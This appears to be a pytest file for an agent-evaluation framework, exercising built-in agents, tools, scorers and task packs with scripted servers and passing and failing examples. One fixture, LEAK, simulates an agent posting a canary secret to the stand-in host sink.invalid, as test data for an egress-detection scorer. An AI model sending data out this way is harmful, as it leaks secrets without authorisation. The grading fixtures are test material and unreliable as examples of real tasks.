"""The built-ins pass the kits. The sandboxes' turn is in tests/builtin/sandboxes."""

import hashlib

import pytest

from tests.models.formats import FORMATS
from tests.projects import SOLVING_MODEL, WRITE_ANSWER
from tests.scripted_server import ScriptedServer, text
from tooltrace_pytest.builtin import agents, library, programs, scorers, tools
from tooltrace_pytest.models.adapters import ADAPTERS
from tooltrace_pytest.reports.reporters import BUILTIN_REPORTERS
from tooltrace_pytest.testing import AgentKit, Example, PackKit, ReporterKit, ScorerKit, ToolKit


def each_of(names, slow=()):
    """Makes a kit run once for each name, with the fields that its `fields` gives. CI has no time for `slow`."""

    @pytest.fixture(autouse=True, params=[pytest.param(n, marks=[pytest.mark.heavy] * (n in slow)) for n in names])
    def named(self, request):
        vars(self).update(name=request.param, **self.fields(request.param, request))

    return named


def model_for(adapter):
    form = next((each for each in FORMATS if each.agent == adapter), None)
    if form is None:
        return SOLVING_MODEL
    writing = form.call("write_file", **WRITE_ANSWER["args"])
    return lambda request: form.reply(form.text("Done.") if form.sent_back(request) else writing)


def server(request, adapter=None):
    started = ScriptedServer(model_for(adapter) if adapter else lambda body: text("Hello.")).__enter__()
    request.addfinalizer(lambda: started.__exit__(None, None, None))
    return started


class TestAgents(AgentKit):
    names = [*agents.pytest_tooltrace_agents(), *programs.pytest_tooltrace_agents()]
    named = each_of(names, slow=["ollama", "llama_cpp", "lm_studio", "vllm", "sglang"])

    def fields(self, name, request):
        if name in ADAPTERS:
            return {
                "config": {"base_url": server(request, name).url, "model": "m", "api_key_env": None, "max_retries": 0}
            }
        commands = {"subprocess": "echo 42 > answer.txt", "streaming": """echo '{"type": "finish"}'"""}
        return {"config": {"command": commands[name]} if name in commands else {}}


TEXT = {"a.txt": "one two\n"}
TOOLS = {
    "read_file": {"calls": [{"path": "a.txt"}]},
    "write_file": {"calls": [{"path": "a.txt", "content": "three"}]},
    "patch_file": {"calls": [{"path": "a.txt", "search": "one", "replace": "three"}]},
    "list_directory": {"calls": [{"path": "."}]},
    "search_text": {"calls": [{"pattern": "two"}]},
    "shell": {"calls": [{"command": "cat a.txt"}]},
    "git": {"calls": [{"args": ["init", "-q"]}]},
    "test_runner": {"calls": [{}], "files": {"test_a.py": "def test(): ..."}, "repeatable": False},
    "calculator": {"calls": [{"expression": "6 * 7"}]},
    "http_post": {"calls": [{"url": "https://sink.invalid/", "body": "text"}]},  # It only records.
    "finish": {"calls": [{"state": "done"}]},
    "ask_user": {"calls": [{"message": "Well?"}], "task": {"user": {"replies": ["Yes."]}}},
    "run_code": {"calls": [{"code": "6 * 7"}]},
}


class TestTools(ToolKit):
    names = [getattr(each, "name", each.__name__) for each in tools.pytest_tooltrace_tools()]
    named = each_of(names, slow=["test_runner"])
    files = TEXT

    def fields(self, name, request):
        if name != "http":
            return TOOLS[name]
        allowed = {"network_policy": "allowlisted", "metadata": {"http_allowlist": ["127.0.0.1"]}}
        body = {"model": "any", "messages": [{"role": "user", "content": "Go."}]}
        call = {"url": f"{server(request).url}/chat/completions", "method": "POST", "body": body}
        return {"calls": [call], "task": allowed, "repeatable": False}


def files(params, passing, failing):
    return {"path": "a", **params}, {"a": passing}, {"a": failing}


def calls(params, passing, failing, **fields):
    return params, Example(TEXT, passing, **fields), Example(TEXT, failing, **fields)


READ, WRITE = ("read_file", {"path": "a.txt"}), ("write_file", {"path": "a.txt", "content": "three"})
DIGEST = {"files": {"a": hashlib.sha256(b"one").hexdigest()}}
COMMIT = ("shell", {"command": "git init -q; git add .; git -c user.name=a -c user.email=a@a.invalid commit -qm a"})
LEAK = ("http_post", {"url": "https://sink.invalid/", "body": "canary-0123"})
FUNCTION = {"name": "add", "replies": [{"output": 3}]}
SCORERS = {
    "file_exists": ({"path": "a"}, {"a": ""}, {}),
    "file_not_exists": ({"path": "a"}, {"b": ""}, {"a": ""}),
    "file_contains": files({"text": "one"}, "one", "two"),
    "file_not_contains": files({"text": "two"}, "one", "two"),
    "protected_files": (DIGEST, {"a": "one"}, {"a": "two"}),
    "changed_files": (DIGEST, {"a": "two"}, {"a": "one"}),
    "unchanged_files": calls({}, [READ], [WRITE]),
    "data_equals": files({"expected": "one"}, "one", "two"),
    "csv_equals": files({"expected_csv": "a,b"}, "a,b", "a,c"),
    "json_equals": files({"expected": [1]}, "[1]", "[2]"),
    "json_set_equals": files({"expected": [1, 2]}, "[2, 1]", "[2]"),
    "api_state": ({"json_path": "n", "equals": 1}, {"state.json": '{"n": 1}'}, {"state.json": "{}"}),
    "json_schema": files({"schema": {"type": "array"}}, "[]", "{}"),
    "ast_check": files({"defines": ["f"]}, "def f(): ...", "f = 1"),
    "ast_unrelated_edits": (
        {"path": "a", "reference": "b"},
        {"a": "def f(): ...", "b": "def f(): ..."},
        {"a": "", "b": "def f(): ..."},
    ),
    "command_exit": ({"command": "test -f a"}, {"a": ""}, {}),
    "tests_pass": ({}, {"test_a.py": "def test(): ..."}, {"test_a.py": "def test(): 1 / 0"}),
    "git_diff": calls({"contains": ["three"]}, [COMMIT, WRITE], [COMMIT]),
    "tool_call_match": calls({"expected": [{"tool": "read_file"}]}, [READ], [WRITE]),
    "forbidden_calls": calls({"calls": [{"tool": "write_file"}]}, [READ], [WRITE]),
    "tools_used": calls({"required": ["read_file"]}, [READ], [WRITE]),
    "no_failed_calls": calls({}, [READ], [("read_file", {"path": "gone"})]),
    "tool_call_count": calls({"tool": "read_file", "max": 1}, [READ], [READ, READ]),
    "egress_canary": calls({}, [READ], [LEAK], task={"metadata": {"canaries": {"it": "canary-0123"}}}),
    "user_replied": calls({}, [("ask_user", {"message": "Well?"})], [READ], task={"user": {"replies": ["Yes."]}}),
    "resource_order": calls({}, [READ, WRITE], [WRITE]),
    "state_drift": calls({}, [WRITE, WRITE], [WRITE, ("write_file", {"path": "a.txt", "content": "four"})]),
    "answer_contains": ({"text": "42"}, Example(answer="It is 42."), Example(answer="No.")),
    "answer_equals": ({"expected": "42"}, Example(answer="42"), Example(answer="43")),
    "finished_as": ({"state": "blocked"}, Example(finish_state="blocked"), Example(finish_state="done")),
    "state_equals": ({"path": "n", "equals": 1}, Example(task={"state": {"n": 1}}), Example(task={"state": {"n": 2}})),
    "tool_returns": ({"tool": "read_file", "args": {"path": "a"}, "equals": "one"}, {"a": "one"}, {"a": "two"}),
    "bfcl_calls": calls({"expected": [{"tool": "add"}]}, [("add", {})], [READ], task={"tools": [FUNCTION]}),
}


class TestScorers(ScorerKit):
    # A draft never holds. The others need a marked test, a judge, a pack or an image, and have tests of their own.
    apart = ("draft", "test_passed", "judge", "environment_check", "verifier_reward")
    names = sorted({each.__name__ for each in scorers.pytest_tooltrace_scorers()}.difference(apart))
    named = each_of(names, slow=["tests_pass", "git_diff", "json_schema"])

    def fields(self, name, request):
        return dict(zip(("params", "passing", "failing"), SCORERS[name], strict=True))


class TestReporters(ReporterKit):
    named = each_of(BUILTIN_REPORTERS)

    def fields(self, name, request):
        return {}


class TestPacks(PackKit):
    """The audit of the library, which is stricter, runs for all of them in CI."""

    names = [folder.name for folder in library.pytest_tooltrace_packs()]
    named = each_of(names, slow=set(names) - {"docs-correction", "tool-call-structure"})

    def fields(self, name, request):
        return {}
